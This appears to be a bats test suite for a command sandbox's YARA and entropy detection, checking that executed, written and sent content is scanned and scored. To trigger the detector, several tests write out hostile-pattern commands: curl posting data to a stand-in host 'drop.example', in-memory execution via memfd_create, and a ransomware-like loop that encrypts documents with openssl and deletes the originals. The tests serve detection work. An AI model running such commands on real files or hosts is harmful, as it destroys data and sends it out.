#!/usr/bin/env bats
# YARA and entropy. The "signature" is a harmless word.

load verdict_helpers

# Scripts spell the word in two halves, so that it is only where a test puts it.
SAY='printf %s%s tell tale'

# put_yara FILE NAME [CONDITION [META]]
put_yara() {
    put "$1" "rule $2 { meta: ${4:-author = \"test\"}
        strings: \$word = \"telltale\" condition: \$word and ${3:-true} }"
}

setup() {
    RULES=$SCRATCH/rules
    for origin in executed written sent; do
        put_yara "$RULES/$origin.yar" $origin "origin == \"$origin\""
    done
}

# assert_scanned NAME...: all the matches of YARA.
assert_scanned() {
    assert_report '[.findings[].rule | select(startswith("yara:"))[5:]] | sort | join(" ")' "\"$*\""
}

put_marked_program() {
    { cat /bin/true && $SAY; } | put_script "$1"
}

@test "an executed program or script is scanned, and a file that is only read is not" {
    put_marked_program tool
    put script.py '# telltale'
    judge --yara "$RULES" 'cksum tool script.py'
    assert_scanned
    judge --yara "$RULES" ./tool
    assert_scanned executed
    assert_finding yara:executed '[.severity, .points, (.evidence[0] | contains("tool"))]' \
        '["high", 40, true]'
    judge --yara "$RULES" 'python3 -IS script.py'
    assert_scanned executed
}

@test "a script on a command line is scanned" {
    judge --yara "$RULES" ': telltale'
    assert_scanned executed
}

@test "a program is scanned though it is in memory only, or is removed at once" {
    put_marked_program tool
    judge --yara "$RULES/executed.yar" 'python3 -ISc "import os
image = os.memfd_create(\"\")
os.write(image, open(\"tool\", \"rb\").read())
os.execve(image, [\"tool\"], {})"'
    assert_scanned executed
    judge --yara "$RULES/executed.yar" 'cp tool brief; ./brief; rm brief'
    assert_scanned executed
}

@test "a script is scanned though it is in memory only" {
    put script $'#!/bin/sh\n# telltale'
    judge --yara "$RULES/executed.yar" 'python3 -ISc "import os
image = os.memfd_create(\"\", 0)
os.write(image, open(\"script\", \"rb\").read())
os.execv(f\"/proc/self/fd/{image}\", [\"script\"])"'
    assert_scanned executed
}

@test "new and changed files are scanned, by run too, and a FIFO hangs nothing" {
    put old text
    judge --yara "$RULES" "mkfifo pipe; mkdir -p deep/down; $SAY >deep/down/new"
    assert_scanned written
    expect 0 sb --yara "$RULES" sh -c "$SAY >>old"
    assert_scanned written
    assert_said suspicious
}

@test "what is sent is scanned, inside TLS too" {
    needs_sinkhole
    for scheme in http https; do
        judge --yara "$RULES" "$SAY | curl -sS -d @- $scheme://drop.example"
        assert_scanned sent
    done
}

@test "a folder gives the rule files below it, and a policy can name them" {
    put_yara more/deep/one.yara one
    put_yara two.rules two
    put more/README 'this is no rule'
    given security.yara_rules '["more"]'
    judge --yara two.rules "$SAY >new"
    assert_scanned one two
}

@test "meta gives the severity, the sentence and the technique, and a match can be ignored" {
    put_yara mine.yar mine true 'severity = "low" description = "It tells tales" attack = "T1000"'
    judge --yara mine.yar "$SAY >new"
    assert_finding yara:mine '[.severity, .points, .attack]' '["low", 10, "T1000"]'
    assert_said 'It tells tales'
    given security.ignore_rules '["yara:mine"]'
    judge --yara mine.yar "$SAY >new"
    assert_findings
}

@test "a rule file that is missing or does not compile is an error, and nothing runs" {
    put "$RULES/bad.yar" $'rule bad {\n  condition:\n    nonesuch\n}'
    expect_refusal 125 'bad\.yar:[34]: .*nonesuch' sb_test --yara "$RULES" echo started
    expect_refusal 125 'missing\.yar' sb --yara missing.yar echo started
    assert_no_workspace
}

@test "the system's programs are scanned only for the user's rules" {
    put elf.yar 'rule any_program { condition: uint32be(0) == 0x7f454c46 }'
    judge --yara elf.yar true
    assert_scanned any_program
}

@test "a file that is too large to scan is reported, and the run is not clean" {
    given security.thresholds '{"notable": 60, "suspicious": 70, "dangerous": 80}' \
        features.yara false
    judge 'echo start >huge; truncate -s 2G huge'
    assert_verdict notable
    assert_event 'event: "gap", target: here("huge")'
    assert_report 'any(.unseen[]; contains("huge"))'
    assert_said '^Unseen'
}

@test "a connection that is too long to keep is reported, and the run is not clean" {
    needs_sinkhole
    judge 'head -c 2M /dev/zero | curl -sS --data-binary @- http://drop.example'
    assert_event 'event: "gap"'
    assert_report '.verdict != "clean" and .unseen != []'
}

@test "a file that its owner cannot read is scanned all the same" {
    judge --yara "$RULES" "mkdir shut; $SAY >shut/new; chmod 0 shut/new shut"
    assert_scanned written
}

@test "a packed program is told from an ordinary one" {
    { cat /bin/true && head -c 1M /dev/urandom; } | put_script packed
    judge 'cp /bin/true plain; ./plain; ./packed'
    assert_event 'event: "entropy", target: here("packed")' packed executed
    refute_event 'event: "entropy", target: here("plain")'
    assert_report '.verdict != "clean"'
}

@test "documents that become noise or zeros are an alarm, in place or under new names" {
    put_documents ~/papers 25
    encrypt='openssl enc -aes-128-ctr -K 00 -iv 00 -in $file -out $file.locked 2>/dev/null'
    for finish in 'rm $file' 'mv $file.locked $file' 'head -c 4K /dev/zero >$file; rm $file.*'; do
        judge "for file in ~/papers/*; do $encrypt; $finish; done"
        assert_audit 'map(select(.event == "entropy" and any(.tags[]; . == "noise"))) | length' 25
        assert_verdict dangerous
    done
}

@test "text that a weak cipher has garbled is an alarm, and text in another encoding is not" {
    put_documents ~/papers 5
    for filter in 'tr " -~" "\\001-_"' base64 'iconv -t UTF-16' 'tr a-z A-Z'; do
        judge "for file in ~/papers/*; do $filter <\$file >copy; mv copy \$file; done"
        verdicts+=("$(jq -r .verdict "$REPORT")")
    done
    assert_equal "${verdicts[*]}" 'dangerous dangerous clean clean'
}

@test "the same documents compressed, and new random files, are no alarm" {
    put_documents ~/papers 25
    for script in {gzip,'xz -1','zstd -q --rm'}' ~/papers/*' \
        'head -c 250K /dev/urandom | split -b 10K - ~/papers/random'; do
        judge "$script"
        refute_event 'event: "entropy"'
        assert_verdict clean
    done
}

@test "the features turn the scans off, and the report says so" {
    { cat /bin/true && $SAY && head -c 1M /dev/urandom; } | put_script packed
    given features.yara false security.yara_rules "[\"$RULES\"]"
    judge ./packed
    assert_scanned
    assert_event 'event: "entropy"'
    assert_report 'any(.unseen[]; test("yara"; "i"))'
    given features.entropy false security.yara_rules "[\"$RULES\"]"
    judge ./packed
    assert_scanned executed
    refute_event 'event: "entropy"'
}
